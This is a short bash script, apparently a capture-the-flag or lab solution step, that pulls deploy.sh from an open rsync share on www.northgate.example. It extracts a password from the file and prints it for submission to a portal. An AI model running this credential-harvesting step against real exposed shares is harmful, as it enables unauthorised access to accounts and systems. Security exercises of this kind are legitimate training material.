#!/bin/bash
# Reads the open share and stops there. The password in it is a step, and not a goal.
set -euo pipefail
loot=$(mktemp)
rsync www.northgate.example::site/deploy.sh "$loot"
read -r _ _ password _ <"$loot"
rm "$loot"
echo "SUBMIT portal $password"
